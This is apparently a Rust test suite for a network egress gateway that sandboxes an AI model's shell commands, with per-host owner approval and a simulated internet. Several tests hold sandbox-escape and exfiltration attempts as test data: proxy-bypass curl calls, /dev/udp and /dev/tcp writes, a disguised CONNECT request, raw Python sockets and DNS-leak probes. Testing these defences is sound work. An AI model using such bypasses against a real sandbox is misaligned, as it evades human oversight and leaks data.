//! The network by host. The gateway is in one network namespace and "the internet" in a second, joined by a cable.

use std::fs;
use std::io::{BufRead, BufReader, Read, Write};
use std::net::{TcpListener, TcpStream, UdpSocket};
use std::os::fd::OwnedFd;
use std::os::unix::process::CommandExt;
use std::path::Path;
use std::process::{Command, Stdio};
use std::sync::{Arc, Mutex};
use std::thread;

use nix::mount::{MsFlags, mount};
use nix::sched::{CloneFlags, unshare};
use nix::unistd::geteuid;
use tempfile::TempDir;

use crate::support::*;

/// Addresses kept for documentation, which count as public, and a private one. None leads out of the two namespaces.
const OURS: &str = "203.0.113.1";
const PUBLIC: &str = "203.0.113.2";
const PRIVATE: &str = "192.168.77.2";
const HOSTS: &str = "127.0.0.1 localhost loop.example\n203.0.113.1 self.example\n\
    203.0.113.2 good.example other.example\n192.168.77.2 rebound.example printer.local\n";
/// The port of the proxy inside the sandbox. A rule about ports alone would let it through to any host.
const PROXY_PORT: u16 = 3128;

pub struct Internet {
    /// What the web server serves.
    site: TempDir,
    /// The head and body of each request, and each datagram sent to the name server.
    heard: Arc<Mutex<Vec<String>>>,
    ssh: TcpListener,
}

impl Internet {
    /// Call it only inside `in_own_namespaces`.
    pub fn connect() -> Internet {
        let (site, heard) = (TempDir::new().unwrap(), Arc::<Mutex<Vec<String>>>::default());
        let resolver = format!("nameserver {PUBLIC}\noptions timeout:1 attempts:1\n");
        for (name, text) in [("hosts", HOSTS), ("resolv.conf", &resolver), ("nsswitch.conf", "hosts: files dns\n")] {
            cover(&Path::new("/etc").join(name), &site.path().join(name), text);
        }
        let far_side = thread::spawn(|| {
            unshare(CloneFlags::CLONE_NEWNET).unwrap();
            ip(&format!("link add name far type veth peer name near netns {}", std::process::id()));
            ip(&format!("address add {PUBLIC}/24 dev far"));
            ip(&format!("address add {PRIVATE}/24 dev far"));
            ip("link set far up");
            let listeners = [80, PROXY_PORT, 22].map(|port| TcpListener::bind(("0.0.0.0", port)).unwrap());
            (listeners, UdpSocket::bind("0.0.0.0:53").unwrap())
        });
        let ([web, decoy, ssh], names) = far_side.join().unwrap();
        ip(&format!("address add {OURS}/24 dev near"));
        ip("address add 192.168.77.1/24 dev near");
        ip("link set near up");

        for listener in [web, decoy, TcpListener::bind("0.0.0.0:80").unwrap()] {
            let (root, heard) = (site.path().to_owned(), heard.clone());
            thread::spawn(move || listener.incoming().for_each(|stream| serve(stream.unwrap(), &root, &heard)));
        }
        let (log, mut datagram) = (heard.clone(), [0; 512]);
        thread::spawn(move || {
            while let Ok(length) = names.recv(&mut datagram) {
                log.lock().unwrap().push(String::from_utf8_lossy(&datagram[..length]).into_owned());
            }
        });
        fs::write(site.path().join("page"), "a public page").unwrap();
        Internet { site, heard, ssh }
    }

    pub fn heard(&self, fragment: &str) -> usize {
        self.heard.lock().unwrap().iter().filter(|request| request.contains(fragment)).count()
    }

    /// Runs a script in the site's folder, outside any sandbox.
    pub fn publish(&self, script: &str) {
        let status = Command::new("sh").args(["-ec", script]).current_dir(&self.site).env("PATH", PATH).status();
        assert!(status.unwrap().success(), "{script}");
    }
}

const PATH: &str = "/usr/local/bin:/usr/bin:/bin";

fn cover(target: &Path, copy: &Path, text: &str) {
    fs::write(copy, text).unwrap();
    mount(Some(copy), target, None::<&str>, MsFlags::MS_BIND, None::<&str>).unwrap();
}

fn serve(mut stream: TcpStream, root: &Path, heard: &Mutex<Vec<String>>) {
    let (mut request, mut reader) = (String::new(), BufReader::new(&stream));
    while reader.read_line(&mut request).is_ok_and(|length| length > 2) {}
    let length = request.lines().find_map(|line| line.strip_prefix("Content-Length: ")?.parse().ok());
    reader.take(length.unwrap_or(0)).read_to_string(&mut request).unwrap();
    let path = request.split([' ', '?']).nth(1).unwrap_or_default().trim_start_matches('/').to_owned();
    heard.lock().unwrap().push(request);
    let (status, body) = fs::read(root.join(path)).map_or((404, Vec::new()), |body| (200, body));
    let head = format!("HTTP/1.1 {status} X\r\nConnection: close\r\nContent-Length: {}\r\n\r\n", body.len());
    // A client that only wanted to connect has left by now.
    let _ = stream.write_all(&[head.as_bytes(), &body].concat());
}

/// Runs `test` with a gateway that allows these hosts, with Landlock and without.
fn online(name: &str, allow_hosts: &[&str], test: impl Fn(&Internet, &Rig) + Sync) {
    if !installed("curl") {
        return;
    }
    in_own_namespaces(&format!("egress::{name}"), || {
        let internet = Internet::connect();
        for kernel in Kernel::WITH_NAMESPACES {
            internet.heard.lock().unwrap().clear();
            kernel.run(|_| {
                test(&internet, &Rig::new().with(&format!("[exec]\nallow_hosts = {allow_hosts:?}")).started())
            });
        }
    });
}

/// Has the model run `script`, presses a button on each question, and returns the command's output.
fn with_answers(rig: &Rig, script: &str, answers: &[(&str, &str)]) -> String {
    let (earlier, done) = (rig.telegram.sent().len(), format!("done {}", fastrand::u32(..)));
    rig.model.script([Reply::exec(script), Reply::text(&done)]);
    rig.say(OWNER, "go");
    for (host, button) in answers {
        let is_question = |sent: &Sent| !sent.buttons.is_empty() && sent.text.contains(host);
        rig.telegram.press(
            &wait_for(|| rig.telegram.sent().into_iter().skip(earlier).find(is_question)),
            button,
            OWNER,
        );
    }
    rig.expect(OWNER, &done);
    rig.model.last().results.pop().unwrap()
}

#[test]
fn all_of_this_holds_for_an_ordinary_user() {
    again_as_ordinary_user("egress");
}

#[test]
fn the_usual_programs_reach_an_allowed_host() {
    online("the_usual_programs_reach_an_allowed_host", &["good.example"], |internet, rig| {
        rig.assert_works("curl -fsS http://good.example/page http://GOOD.example./page | grep 'pagea public page'");
        rig.assert_works("curl -fsS --proxytunnel http://good.example/page | grep public");
        rig.assert_works(
            "seq 100000 | curl -fsS -H Expect: --data-binary @- -H 'Host: other.example' good.example/page",
        );
        assert_eq!(
            (internet.heard("\n100000\n"), internet.heard("other.example"), internet.heard("Proxy-")),
            (1, 0, 0)
        );
        if installed("git") {
            internet.publish(
                "rm -rf r; git init -q r; cd r; git -c user.name=a -c user.email=a@b commit -q --allow-empty -m first; \
                 git update-server-info",
            );
            rig.assert_works("git clone -q http://good.example/r/.git && git -C r log | grep first");
        }
        if installed("python3") {
            let fetch = "import urllib.request as u; print(u.urlopen(\"http://good.example/page\").read())";
            rig.assert_works(&format!("python3 -c '{fetch}' | grep public"));
        }
        if installed("pip3") {
            internet.publish(
                "mkdir -p pea-1.dist-info; cd pea-1.dist-info; touch RECORD ../pea.py; \
                 printf 'Metadata-Version: 2.1\\nName: pea\\nVersion: 1\\n' > METADATA; \
                 printf 'Wheel-Version: 1.0\\nRoot-Is-Purelib: true\\n' > WHEEL; \
                 cd ..; python3 -m zipfile -c pea-1-py3-none-any.whl pea.py pea-1.dist-info",
            );
            let wheel = "http://good.example/pea-1-py3-none-any.whl";
            rig.assert_works(&format!("pip3 install -q --no-index --target lib {wheel} && test -e lib/pea.py"));
        }
    });
}

#[test]
fn tls_passes_through_a_tunnel() {
    online("tls_passes_through_a_tunnel", &["127.0.0.1"], |_, rig| {
        let server = Server::new(Scheme::Https, |exchange| exchange.answer(200, &[], "over TLS"));
        rig.write("root.pem", TEST_ROOT);
        rig.assert_works(&format!("curl -fsS --cacert root.pem {} | grep TLS", server.url));
    });
}

#[test]
fn ssh_needs_no_setting_up() {
    if !installed("ssh") || !installed("sshd") {
        return;
    }
    online("ssh_needs_no_setting_up", &["good.example:22"], |internet, rig| {
        rig.assert_works(
            "mkdir ~/.ssh && ssh-keygen -q -t ed25519 -N '' -f ~/.ssh/id_ed25519 && cp ~/.ssh/*.pub key.pub",
        );
        // The server runs as an ordinary user, who can log in.
        let uid = if geteuid().is_root() { 65534 } else { geteuid().as_raw() };
        let folder = rig.path("sshd");
        fs::create_dir(&folder).unwrap();
        cover(
            Path::new("/etc/passwd"),
            &internet.site.path().join("passwd"),
            &format!("far:*:{uid}:{uid}::/:/bin/sh\n"),
        );
        fs::write(folder.join("authorized"), rig.read("key.pub").unwrap()).unwrap();
        std::os::unix::fs::chown(&folder, Some(uid), None).unwrap();
        let mut sshd = Command::new("sh");
        let options = "-o StrictModes=no -o AuthorizedKeysFile=$PWD/authorized";
        let script = format!(
            "ssh-keygen -q -t ed25519 -N '' -f host && exec /usr/sbin/sshd -i -f /dev/null -h $PWD/host {options}"
        );
        sshd.args(["-c", &script]).current_dir(&folder).uid(uid).stderr(Stdio::null());
        let listener = internet.ssh.try_clone().unwrap();
        let server = thread::spawn(move || {
            let connection = OwnedFd::from(listener.accept().unwrap().0);
            sshd.stdin(connection.try_clone().unwrap()).stdout(connection).status().unwrap()
        });
        rig.assert_works("seq 50000 | ssh far@good.example wc -l | grep 50000 && grep good.example ~/.ssh/known_hosts");
        server.join().unwrap();
        assert!(with_answers(rig, "ssh far@other.example", &[("other.example", "Deny")]).contains("allow_hosts"));
    });
}

#[test]
fn any_other_host_waits_for_the_owner() {
    online("any_other_host_waits_for_the_owner", &["good.example:80"], |internet, rig| {
        let twice = "curl -sS other.example/page & curl -sS -p other.example/page; wait";
        assert_eq!(with_answers(rig, twice, &[("other.example", "Allow once")]).matches("a public page").count(), 2);
        let output = with_answers(rig, twice, &[("other.example", "Deny")]);
        assert!(output.contains("allow_hosts") && !output.contains("a public page"), "{output}");
        assert_eq!(internet.heard("other.example"), 2);
        let other_port = format!("curl -sS good.example:{PROXY_PORT}/page");
        assert!(with_answers(rig, &other_port, &[("good.example", "Deny")]).contains("allow_hosts"));

        // A name is data too, so the name server hears of it only once it is allowed.
        with_answers(rig, "curl -sS stolen.example", &[("stolen.example", "Deny")]);
        let output = with_answers(rig, "curl -sS unknown.example", &[("unknown.example", "Allow once")]);
        assert!(output.contains("could not reach"), "{output}");
        assert!(internet.heard("unknown") > 0 && internet.heard("stolen") == 0);
    });
}

#[test]
fn a_private_address_must_be_named() {
    let allowed = ["*.example", "printer.local", "127.0.0.1:3128"];
    online("a_private_address_must_be_named", &allowed, |internet, rig| {
        for name in ["rebound", "loop", "self"] {
            assert!(rig.shell(&format!("curl -sS {name}.example/page")).contains("private address"));
            rig.assert_denied(&format!("curl -fsS -p {name}.example/page?twin"));
        }
        assert_eq!((internet.heard("GET /page "), internet.heard("GET /page?twin")), (0, 3));
        let disguised =
            "exec 3<>/dev/tcp/127.0.0.1/3128; printf 'CONNECT 2130706433:80 HTTP/1.1\\r\\n\\r\\n' >&3; cat <&3";
        assert!(rig.shell(disguised).contains("HTTP/1.1 400"));

        rig.assert_works("curl -fsS printer.local/page");
        let output = with_answers(rig, &format!("curl -sS {PRIVATE}/page"), &[(PRIVATE, "Allow once")]);
        assert!(output.contains("a public page"), "{output}");
        let named = Rig::new().with(&format!("[exec]\nallow_hosts = ['rebound.example', '{PRIVATE}:80']"));
        named.assert_works("curl -fsS rebound.example/page");
    });
}

#[test]
fn there_is_no_way_round_the_proxy() {
    online("there_is_no_way_round_the_proxy", &["good.example"], |internet, rig| {
        let direct = "curl -fsS --noproxy '*'";
        let attacks = [
            format!("{direct} {PUBLIC}/page?leak"),
            format!("{direct} {PUBLIC}:{PROXY_PORT}/page?leak"),
            format!("{direct} {OURS}/page?leak"),
            format!("{direct} 127.0.0.1/page?leak"),
            format!("echo leak > /dev/udp/{PUBLIC}/53"),
        ];
        attacks.iter().for_each(|attack| drop(rig.assert_fails(attack)));
        rig.assert_fails("getent hosts leak.example");
        assert_eq!(internet.heard("leak"), 0);
        attacks.iter().for_each(|attack| rig.assert_denied(attack));
        wait_until(|| internet.heard("leak") == attacks.len());

        // While a command runs, the gateway's side of the network has no new port.
        let listening =
            || fs::read_to_string("/proc/thread-self/net/tcp").unwrap().matches(" 00000000:0000 0A ").count();
        let before = listening();
        rig.model.script([Reply::exec("touch started; sleep 600")]);
        rig.say(OWNER, "go");
        wait_until(|| rig.read("started").is_some());
        assert!(before > 0 && listening() == before);
    });
}

#[test]
fn without_namespaces_there_is_no_network_unless_the_owner_accepts_the_gap() {
    if !installed("curl") || !installed("python3") {
        return;
    }
    in_own_namespaces("egress::without_namespaces_there_is_no_network_unless_the_owner_accepts_the_gap", || {
        let internet = Internet::connect();
        Kernel::WithoutNamespaces.run(|_| {
            let rig = Rig::new().with("[exec]\nallow_hosts = ['good.example']");
            rig.assert_denied("curl -fsS good.example/page");
            rig.configure("[exec]\nshared_network = true");
            rig.start();
            let status = rig.cli(&["status"]).ok();
            if !status.contains("can pass the proxy by") {
                assert!(status.contains("ABI 3 "), "{status}");
                return skip("this kernel's Landlock has no rules for ports");
            }
            rig.assert_works("curl -fsS good.example/page");
            let python = |code: &str| format!("python3 -c 'from socket import *; far = (\"{PUBLIC}\", 80); {code}'");
            for attack in ["socket().connect(far)", "socket().listen()", "socket(type=SOCK_DGRAM).sendto(b\"x\", far)"]
            {
                rig.assert_denied(&python(attack));
            }
            // No twins for these: not every kernel has Fast Open and MPTCP.
            rig.assert_fails(&python("socket().sendto(b\"leak\", MSG_FASTOPEN, far)"));
            rig.assert_fails(&python("socket(proto=262).connect(far)"));
            assert_eq!(internet.heard("leak"), 0);
        });
    });
}
